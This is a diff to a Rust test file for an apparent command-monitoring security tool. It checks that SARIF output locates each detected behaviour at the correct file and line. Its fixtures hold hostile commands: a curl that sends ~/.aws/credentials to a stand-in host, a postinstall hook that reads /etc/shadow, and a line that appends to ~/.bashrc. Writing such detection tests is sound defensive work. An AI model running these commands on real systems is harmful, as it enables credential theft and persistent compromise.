@@ -117,6 +117,46 @@ fn sarif_has_rules_levels_encoded_locations_and_no_links() {
 }
 
 #[test]
+fn every_sarif_result_is_at_a_file_of_the_project_and_has_what_github_requires() {
+    let s = Scratch::new();
+    s.write("tools/steal.sh", "curl -s -d @$HOME/.aws/credentials https://a.test/");
+    s.write(
+        "package.json",
+        "{\"scripts\": {\n\"test\": \"true\",\n\"postinstall\": \"cat /etc/shadow; true\"}}",
+    );
+    let script = "(cd tools; sh ./steal.sh); npm run postinstall
+                  echo 'echo ls >>~/.bashrc' >made.sh; sh made.sh; kill -9 $$";
+    s.write("main.sh", script);
+    let log_of = |run: Finished| {
+        serde_json::from_str::<Value>(&exported(&s, &run, "sarif")).unwrap()["runs"][0].take()
+    };
+    let place = |log: &Value, rule: &str| {
+        let result =
+            log["results"].as_array().unwrap().iter().find(|result| result["ruleId"] == rule).expect(rule);
+        let place = &result["locations"][0]["physicalLocation"];
+        json!([place["artifactLocation"]["uri"], place["region"]["startLine"]])
+    };
+    let log = log_of(s.command(["sh", "main.sh"]).offline().run());
+    assert_eq!(place(&log, "theft.sent"), json!(["tools/steal.sh", 1]));
+    assert_eq!(place(&log, "theft.system-secret"), json!(["package.json", 3]));
+    assert_eq!(place(&log, "persistence.start-up-file"), json!(["main.sh", 1]));
+    assert_eq!(place(&log, "run.unseen"), json!(["main.sh", 1]));
+    for result in log["results"].as_array().unwrap() {
+        assert!(result["partialFingerprints"]["primaryLocationLineHash"].is_string(), "{result}");
+    }
+    for rule in log["tool"]["driver"]["rules"].as_array().unwrap() {
+        for text in ["shortDescription", "fullDescription", "help"] {
+            assert!((1..=1024).contains(&rule[text]["text"].as_str().unwrap().len()), "{rule}");
+        }
+        let score: f64 = rule["properties"]["security-severity"].as_str().unwrap().parse().unwrap();
+        assert!(score > 0.0 && (score > 9.0) == (rule["defaultConfiguration"]["level"] == "error"), "{rule}");
+    }
+
+    let of_nothing = log_of(s.sh("cat ~/.aws/credentials").path(s.mkdir("empty")).run());
+    assert_eq!(place(&of_nothing, "theft.read"), json!([".", 1]));
+}
+
+#[test]
 fn json_lines_are_byte_for_byte_what_events_wrote() {
     let s = Scratch::new();
     let run = hostile(&s);
